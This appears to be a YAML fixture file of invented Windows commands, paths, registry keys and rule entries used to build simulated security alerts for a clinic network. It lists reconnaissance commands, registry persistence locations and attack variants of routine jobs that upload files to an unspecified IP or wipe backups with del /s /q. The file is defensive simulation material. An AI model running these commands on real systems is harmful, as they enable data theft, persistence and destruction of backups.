# Invented Windows commands and objects. `<name>` is filled in by Site.fill. They are only ever text in an alert.

application: [ChartView, PacsClient, LabLink, DictateNow, RosterPro, PdfReader, MeetClient, PrintAgent, <word>, <word>]
department: [Radiology, Nursing, Pharmacy, Billing, VPN Users, Theatre Staff, Printer-<n>, Share-<word>, App-<word>]
administrator_groups: [Domain Admins, Enterprise Admins, Administrators, DnsAdmins, Backup Operators, Domänen-Admins]
harmless_attributes: [telephoneNumber, department, description, title, manager, mail, displayName, versionNumber]
dangerous_attributes: [nTSecurityDescriptor, msDS-AllowedToDelegateTo, msDS-KeyCredentialLink, sIDHistory]

installer_files:
  - C:\Users\<user>\AppData\Local\Temp\ns<hex>.tmp\System.dll
  - C:\Users\<user>\AppData\Local\Temp\{<guid>}\setup.exe
  - C:\Users\<user>\AppData\Local\Temp\<application>-<version>.msi

remote_parents: ['C:\Windows\System32\wbem\WmiPrvSE.exe', 'C:\Windows\System32\wsmprovhost.exe', 'C:\Windows\System32\services.exe']
exploited_parents:
  - C:\Program Files\Microsoft Office\root\Office16\WINWORD.EXE
  - C:\Program Files\Microsoft Office\root\Office16\EXCEL.EXE
  - C:\Windows\System32\inetsrv\w3wp.exe
  - C:\Program Files\Microsoft SQL Server\MSSQL\Binn\sqlservr.exe

windows_survey:
  - whoami
  - whoami /groups
  - net user
  - net view
  - net localgroup administrators
  - ipconfig /all
  - systeminfo
  - tasklist /v
  - arp -a
  - quser
  - nltest /dsgetdc:clinic

registry_bookkeeping:
  - HKEY_LOCAL_MACHINE\System\CurrentControlSet\Services\W32Time\Config\LastKnownGoodTime
  - HKEY_LOCAL_MACHINE\System\CurrentControlSet\Services\Tcpip\Parameters\Interfaces\{<guid>}
  - HKEY_LOCAL_MACHINE\System\CurrentControlSet\Services\bam\State\UserSettings\S-1-5-21-<pid>
  - HKEY_LOCAL_MACHINE\System\CurrentControlSet\Services\VSS\Diag\<word>
  - HKEY_LOCAL_MACHINE\Software\Policies\<application>

registry_persistence:
  - HKEY_LOCAL_MACHINE\Software\Microsoft\Windows\CurrentVersion\Run\<word>
  - HKEY_LOCAL_MACHINE\Software\Microsoft\Windows NT\CurrentVersion\Winlogon\Userinit
  - HKEY_LOCAL_MACHINE\Software\Microsoft\Windows NT\CurrentVersion\Image File Execution Options\sethc.exe\Debugger
  - HKEY_LOCAL_MACHINE\System\CurrentControlSet\Control\Lsa\Security Packages
  - HKEY_LOCAL_MACHINE\System\CurrentControlSet\Services\Spooler\ImagePath

# Rule id, level, description, event id and group, the most frequent first.
windows_housekeeping:
  - [61104, 3, Service startup type was changed, 7040, windows_system policy_changed]
  - [60642, 3, Software protection service scheduled successfully., 16384, windows_application]
  - [60602, 9, Windows application error event., 1000, windows_application system_error]
  - [60612, 3, 'Application installed Product: APPLICATION.', 11707, windows_application]
  - [61102, 5, Windows System error event, 10010, windows_system system_error]
  - [60608, 4, Summary event of the report's signatures., 1001, windows_application]
  - [60611, 3, 'Application uninstalled Product: APPLICATION.', 11724, windows_application]
  - [60132, 5, System time changed, 4616, windows_security time_changed]
  - [60136, 3, Windows is starting up, 4608, windows_security]
  - [60227, 8, A new external device was recognized by the system, 6416, windows_security]
  - [61061, 10, Multiple Windows error application events., 1000, windows_application]
  - [61105, 9, 'The system stopped responding, crashed or lost power unexpectedly', 41, windows_system]

office_documents: [<word>.docx, <word> <pid>.xlsx, <word>-<word>.pptx, <word>_<n>.docx]
versioned_programs:
  - C:\Program Files\{name}\{version}\{name}.exe
  - C:\Users\{user}\AppData\Local\{name}\app-{version}\{name}.exe
  - C:\ProgramData\{name}\Platform\{version}\helper.exe
  - C:\Program Files\WindowsApps\{name}_{version}_x64\{name}.exe

# A job whose arguments always change, and the one run of it that is an attack.
turned_jobs:
  - ['storescu -aec PACS 10.20.0.9 104 D:\Out\<guid>.dcm', 'storescu -aec PACS <ip> 104 D:\Out\<guid>.dcm']
  - ['curl -T D:\Out\<hex>.csv https://10.20.0.7/in', 'curl -T D:\Out\<hex>.csv https://<ip>/in']
  - ['scp D:\Backup\<pid>.bak backup@10.20.0.8:/in', 'scp D:\Backup\<pid>.bak backup@<ip>:/in']
  - ['robocopy D:\Scans\<pid> \\10.20.0.5\scans /e', 'robocopy D:\Scans \\<ip>\<word> /e']
  - ['cmd /c rmdir /s /q D:\Cache\<hex>', 'cmd /c rmdir /s /q E:\<word>']
  - ['cmd /c del /q D:\Spool\<pid>\*.tmp', 'cmd /c del /s /q E:\Backup\*']
